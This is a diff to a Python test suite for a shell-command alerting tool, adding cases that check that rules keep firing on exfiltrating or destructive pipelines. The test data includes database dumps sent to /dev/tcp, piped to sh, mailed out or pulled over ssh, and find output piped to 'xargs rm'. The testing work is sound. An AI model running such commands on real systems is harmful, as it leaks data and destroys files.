@@ -160,6 +160,8 @@ NOISE = {
             "mysqldump db | sh",
             "mysqldump db > /dev/tcp/192.0.2.1/80",
             'post "$(mysqldump db)"',
+            "mysqldump db > >(mail me@example.net)",
+            "ssh far 'mysqldump db'",
             "dd if=disk | gzip",
         ],
     ),
@@ -238,6 +240,16 @@ def test_a_condition_keeps_a_way_out_that_false_alarms_took_too(tmp_path):
     false = [f"tar c ${name}{n} | gzip" for name in NAMES for n in range(6)] + ["tar c $A | mail a", "tar c $B | perl"]
     rules = Site(tmp_path, program("tar")).add(false, False).fixed()
     assert [fires(rules, f"tar c $NEW | {sink}") for sink in ("gzip", "mail b", "perl")] == [False, True, True]
+
+
+@pytest.mark.parametrize(("helper", "true"), [("rm", []), ("publish", ["find a -ls | xargs publish -f"])])
+def test_a_condition_keeps_a_program_that_destroys_or_that_a_true_alert_had(tmp_path, helper, true):
+    false = [f"find ${name}{n} | wc" for name in NAMES for n in range(6)]
+    false += [f"find ${name} | xargs {helper}" for name in NAMES]
+    false += [f"find ${name} -exec ls {{}} +" for name in NAMES]
+    rules = Site(tmp_path, program("find")).add(false, False).add(true, True).fixed()
+    assert [fires(rules, f"find $NEW | {sink}") for sink in ("wc", f"xargs {helper}")] == [False, True]
+    assert fires(rules, f"find $NEW -exec {helper} {{}} +")
 
 
 def test_a_condition_passes_over_no_new_host_and_no_piped_upload(tmp_path):
